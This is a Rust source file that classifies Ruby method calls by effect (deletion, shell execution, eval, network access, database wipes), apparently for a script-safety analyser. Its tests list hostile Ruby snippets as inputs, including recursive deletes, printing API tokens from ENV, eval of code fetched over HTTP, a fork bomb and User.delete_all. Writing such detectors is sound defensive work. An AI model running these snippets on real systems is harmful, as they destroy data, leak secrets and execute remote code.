//! Ruby.

use super::script::Call;
use crate::effects::WriteMode;

#[rustfmt::skip]
pub fn call(name: &str) -> Option<Call> {
    let name = name.strip_prefix("Kernel.").unwrap_or(name);
    Some(match name.rsplit_once('.').unwrap_or(("", name)) {
        ("File", "delete" | "unlink") | ("FileUtils", "rm" | "rm_f" | "remove" | "remove_file") => Call::DeleteEach,
        ("FileUtils", "rm_r" | "rm_rf" | "rmtree" | "remove_dir" | "remove_entry" | "remove_entry_secure") => {
            Call::DeleteTrees
        }
        ("File", "open" | "new") | ("", "open") => Call::Open,
        ("File" | "IO", "read" | "readlines" | "binread" | "foreach") | ("YAML", "load_file") => Call::Read,
        ("File" | "IO", "write" | "binwrite" | "truncate") => Call::Write(WriteMode::Replace),
        ("FileUtils", "touch") => Call::Write(WriteMode::Touch),
        ("File" | "FileUtils", "chmod" | "chmod_R") => Call::Attributes(1),
        ("File", "rename") => Call::Rename,
        ("File", "symlink") | ("FileUtils", "ln_s" | "ln_sf") => Call::Link,
        ("FileUtils", "cp" | "copy") => Call::Like(&["cp", "--"]),
        ("FileUtils", "cp_r") => Call::Like(&["cp", "-r", "--"]),
        ("FileUtils", "mv" | "move") => Call::Like(&["mv", "--"]),
        ("Dir" | "FileUtils", "mkdir" | "mkdir_p") => Call::MakeFolder,
        ("Dir" | "FileUtils", "chdir" | "cd") => Call::ChangeFolder,
        ("Dir", "pwd") => Call::WorkingFolder,
        ("", "__dir__") => Call::ScriptFolder,
        ("Dir", "home") => Call::Home,
        ("Dir", "glob") => Call::Glob,
        ("Dir", "children" | "entries" | "each_child" | "foreach") => Call::List,
        ("Find", "find") => Call::Find,
        ("Dir", "mktmpdir") | ("Tempfile", "new" | "create") => Call::Temporary,
        ("Dir", "tmpdir") => Call::TemporaryFolder,
        ("File", "join") => Call::Append,
        ("File", "expand_path") => Call::Expand,
        ("File", "dirname") => Call::Parent,
        ("File", "basename") => Call::BaseName,
        ("Pathname", "new") => Call::Path,
        ("Dotenv", "load") => Call::LoadDotenv,

        ("", "system" | "exec" | "spawn") | ("Process", "spawn" | "exec")
        | ("Open3", "capture2" | "capture2e" | "capture3" | "popen3") => Call::System,
        ("IO", "popen") => Call::Shell,
        ("Process", "kill") => Call::Kill(1),
        ("" | "Process", "fork") => Call::Fork,
        ("", "eval" | "instance_eval") => Call::Evaluate,
        ("", "ENV") => Call::Environment,
        ("", "ARGV") => Call::Argv(0),
        ("", "STDIN" | "$stdin" | "ARGF") => Call::Stdin,
        ("", "$_") => Call::Line,
        ("", "gets") => Call::Input,
        ("", "include") => Call::OpenModule,
        ("" | "STDOUT" | "STDERR" | "$stdout" | "$stderr", "puts" | "print" | "p" | "pp" | "printf"
            | "warn" | "write" | "abort") => Call::Print,

        ("Net.HTTP" | "HTTParty" | "Faraday", "get" | "get_response" | "post" | "post_form" | "put")
        | ("URI", "open") => Call::Request(0),
        ("Net.HTTP" | "TCPSocket" | "Net.SMTP", "new" | "start" | "open") => Call::Connect,
        ("<connection>", "write" | "puts" | "post" | "request") => Call::Send,
        ("<connection>", "send_message") => Call::Hazard("send-mail", "It sends mail."),
        (model, "delete_all" | "destroy_all") if model.starts_with(char::is_uppercase) => {
            Call::Hazard("database-loss", "It deletes every row of a table.")
        }
        (model, "update_all") if model.starts_with(char::is_uppercase) => {
            Call::Hazard("database-loss", "It overwrites every row of a table.")
        }
        ("ActiveRecord.Base.connection", "execute" | "exec_query") => Call::Sql,
        ("ActiveRecord.Base.connection" | "ActiveRecord.Migration", "drop_table" | "truncate" | "truncate_tables") => {
            Call::Hazard("database-loss", "It drops or empties a table.")
        }

        ("Base64", "decode64" | "strict_decode64" | "urlsafe_decode64") => Call::Decode,
        ("Base64" | "JSON" | "YAML", _) => Call::Convert,
        ("URI", "parse") | ("", "URI") => Call::Same,
        ("", "format" | "sprintf") => Call::Format,
        _ => return None,
    })
}

#[cfg(test)]
mod tests {
    #[test]
    fn actions() {
        crate::effects::language::testing::check(
            "ruby",
            &[
                ("require 'fileutils'; FileUtils.rm_rf('data')", "delete -r data"),
                ("FileUtils.rm_rf \"#{Dir.home}/a\", secure: true", "delete -r /home/dev/a"),
                ("include FileUtils\nrm_r %w[a b]", "delete -r a; delete -r b"),
                ("Dir.glob('*.csv').each { |f| File.delete(f) }", "delete [. *.csv]"),
                ("Dir['d/*'].each do |f|\n  File.unlink f\nend", "delete [d *]"),
                ("Pathname.new('a').rmtree", "delete -r a"),
                ("File.write('a', File.read('a').gsub(/'/, ''))", "read a; Edit a"),
                ("File.open('a', 'a') { |f| f.puts 'x' }", "Append a"),
                (
                    "system 'rm', 'a'; `rm b`; %x(rm c); system('rm d')",
                    "run rm,a; sh rm b; sh rm c; sh rm d",
                ),
                ("puts ENV['API_TOKEN']", "print $API_TOKEN"),
                ("ENV.each { |k, v| puts v }", "print $API_TOKEN"),
                ("puts ENV.key?('API_TOKEN'), ENV.keys, ENV.fetch('HOME')", ""),
                ("eval(STDIN.read)", "evaluate download"),
                ("eval Net::HTTP.get(URI('http://h'))", "connect http://h; evaluate download"),
                ("loop { fork }", "fork-bomb"),
                ("User.delete_all", "database-loss"),
                ("puts 'system(\"rm a\")' # `rm b`\nputs <<~A\n  `rm c`\nA\n[1].delete(1)", ""),
            ],
        );
    }
}
